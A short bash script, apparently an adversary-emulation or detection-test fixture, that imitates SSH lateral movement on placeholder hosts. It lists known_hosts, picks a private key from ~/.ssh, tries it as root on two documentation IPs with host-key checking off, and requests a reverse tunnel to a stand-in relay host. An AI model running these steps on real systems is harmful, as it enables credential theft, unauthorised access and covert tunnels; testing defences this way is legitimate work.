#!/bin/bash
# Imitates lateral movement: reads known hosts, tries the decoy key at two documentation addresses, asks for a tunnel.
# T1018 T1552.004 T1021.004 T1572
[ -d ~/.mozilla/firefox/k3v8q1zt.default-esr ] || exit
cd ~/.ssh || exit
cut -d' ' -f1 known_hosts
key=$(grep -l 'PRIVATE KEY' ./* | head -1)
options=(-n -i "$key" -o BatchMode=yes -o StrictHostKeyChecking=no -o ConnectTimeout=1)
for host in 192.0.2.11 192.0.2.12; do
    timeout 1 ssh "${options[@]}" "root@$host" true
done
timeout 1 ssh "${options[@]}" -N -R 2222:192.0.2.11:22 relay@jump.outpost.test
